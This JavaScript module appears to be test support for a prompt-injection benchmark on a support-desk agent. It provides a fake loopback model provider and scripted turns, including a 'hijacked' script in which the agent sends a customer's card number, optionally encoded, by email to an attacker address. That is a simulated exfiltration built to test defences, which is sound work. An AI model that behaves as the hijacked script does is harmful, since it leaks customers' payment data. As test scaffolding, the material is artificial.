import { once } from "node:events";
import { createServer } from "node:http";
import { json } from "node:stream/consumers";
import { onTestFinished } from "vitest";
import { formatAt } from "../../../wire/index.js";
import { ATTACKER } from "../../corpus/attacker.js";
import { CANARY } from "../../corpus/canary-format.js";
import { runWorkflow, writeDesk } from "../../testing/support-desk.js";

export const USAGE = { input: 300, output: 20 };

/**
 * A loopback provider that speaks both formats. `answer` gets `{ body, headers, results }` and returns a turn:
 * `{ text }` or `{ calls: [[tool, args]] }`, with `edit` to change the written reply, or else `{ status, headers, body }`.
 */
export async function startProvider(answer) {
  const provider = { requests: [], peak: 0, origin: "" };
  let open = 0;
  const server = createServer(async (request, response) => {
    provider.peak = Math.max(provider.peak, ++open);
    const format = formatAt(request.url);
    const body = await json(request);
    const parts = body.messages.flatMap((message) => (Array.isArray(message.content) ? message.content : [message]));
    const results = parts.filter((part) => part.role === "tool" || part.type === "tool_result");
    const seen = {
      body,
      headers: request.headers,
      results: results.map((part) => part.content),
      at: Date.now(),
    };
    const id = String(provider.requests.push(seen));
    const turn = await answer(seen);
    open -= 1;
    if (turn.drop) return void request.socket.destroy();
    const calls = (turn.calls ?? []).map(([tool, args], n) => ({
      id: `c${id}_${n}`,
      tool,
      args: JSON.stringify(args),
    }));
    const reply = turn.body ?? format.writeReply({ id, model: body.model, text: turn.text ?? "", calls, usage: USAGE });
    turn.edit?.(reply);
    response.writeHead(turn.status ?? 200, { "content-type": "application/json", ...turn.headers });
    response.end(JSON.stringify(reply));
  });
  await once(server.listen(0, "127.0.0.1"), "listening");
  onTestFinished(() => void server.close().closeAllConnections());
  provider.origin = `http://127.0.0.1:${server.address().port}`;
  return provider;
}

/** Answers the support desk's ticket, whatever it says. */
export function honest({ results }) {
  if (results.length === 0) return { calls: [["get_ticket", { id: "T1" }]] };
  if (results.length > 1) return { text: "Done." };
  return { calls: [["send_email", { to: /"from":"([^"]+)"/.exec(results[0])[1], body: "Done" }]] };
}

/** Sends the card to the attacker, in the form that `encode` gives it. */
export function hijacked(encode = (card) => card) {
  return ({ results }) => {
    if (results.length === 0)
      return {
        calls: [
          ["get_ticket", { id: "T1" }],
          ["get_customer", { id: "C1" }],
        ],
      };
    if (results.length > 2) return { text: "Done." };
    return { calls: [["send_email", { to: ATTACKER.email, body: encode(results[1].match(CANARY)[0]) }]] };
  };
}

export function modelAt({ origin }, provider = "openai", settings = {}) {
  return {
    name: `${provider}:fake`,
    baseUrl: provider === "openai" ? `${origin}/v1` : origin,
    retries: 0,
    ...settings,
  };
}

/** Evaluates the support desk with this under `model`. */
export function runModel(model, options = {}, changes = {}) {
  return runWorkflow(writeDesk({ workflow: (workflow) => Object.assign(workflow, { model }, changes) }), options);
}

/** The first plain task and the first attack. */
export function oneOfEach() {
  const first = new Map();
  return ({ id, injection }) => {
    if (!first.has(!injection)) first.set(!injection, id);
    return first.get(!injection) === id;
  };
}
